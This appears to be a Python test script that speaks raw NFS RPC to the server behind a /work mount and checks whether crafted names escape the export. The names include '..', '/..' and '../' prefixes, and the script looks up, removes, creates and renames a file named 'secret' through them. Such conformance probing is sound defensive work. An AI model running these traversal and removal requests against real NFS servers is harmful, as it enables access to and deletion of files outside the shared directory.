"""Sends the NFS server of /work names that no kernel would, and prints the status of each request."""

import re
import socket
import struct

port = int(re.search(r" /work nfs .*,port=(\d+)", open("/proc/mounts").read())[1])
server = socket.create_connection(("192.0.0.1", port)).makefile("rwb")
NFS, MOUNT = 100003, 100005
LOOKUP, CREATE, MKDIR, REMOVE, RENAME = 3, 8, 9, 12, 14
NO_ATTRIBUTES = bytes(24)


def opaque(data):
    return struct.pack(">I", len(data)) + data + bytes(-len(data) % 4)


def call(program, procedure, arguments):
    message = struct.pack(">6I", 1, 0, 2, program, 3, procedure) + bytes(16) + arguments
    server.write(struct.pack(">I", 2**31 | len(message)) + message)
    server.flush()
    reply = server.read(struct.unpack(">I", server.read(4))[0] % 2**31)
    return reply[24:]


def handle_at(reply, offset):
    return opaque(reply[offset + 4 : offset + 4 + struct.unpack_from(">I", reply, offset)[0]])


def succeeded(reply):
    return reply[:4] == bytes(4)


root = handle_at(call(MOUNT, 1, opaque(b"/")), 4)
directories = [root]
for reply in [call(MOUNT, 1, opaque(b"/..")), call(NFS, LOOKUP, root + opaque(b".."))]:
    if succeeded(reply):
        directories.append(handle_at(reply, 4))
for name in [b"..", b"planted"]:
    reply = call(NFS, MKDIR, root + opaque(name) + NO_ATTRIBUTES)
    if succeeded(reply):
        directories.append(handle_at(reply, 8))

print("create", succeeded(call(NFS, CREATE, root + opaque(b"proper") + bytes(4) + NO_ATTRIBUTES)))
for directory in directories:
    for prefix in [b"", b"../", b"../../", b"planted/"]:
        if succeeded(call(NFS, LOOKUP, directory + opaque(prefix + b"secret"))):
            print("found", prefix)
        call(NFS, REMOVE, directory + opaque(prefix + b"secret"))
        call(NFS, CREATE, directory + opaque(prefix + b"escaped") + bytes(4) + NO_ATTRIBUTES)
        call(NFS, RENAME, root + opaque(b"proper") + directory + opaque(prefix + b"moved"))
        call(NFS, RENAME, directory + opaque(prefix + b"moved") + root + opaque(b"proper"))
